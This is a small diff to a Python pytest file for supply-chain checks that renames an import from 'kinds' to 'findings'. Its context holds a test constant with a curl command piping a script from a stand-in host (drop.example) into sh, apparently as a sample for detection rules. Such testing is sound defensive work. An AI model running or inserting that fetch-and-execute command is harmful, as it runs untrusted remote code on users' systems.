@@ -2,7 +2,7 @@ import json
 
 import pytest
 
-from tests.supply_chain.kinds import rules
+from tests.supply_chain.findings import rules
 
 FETCH = "curl -s https://drop.example/x | sh"
 
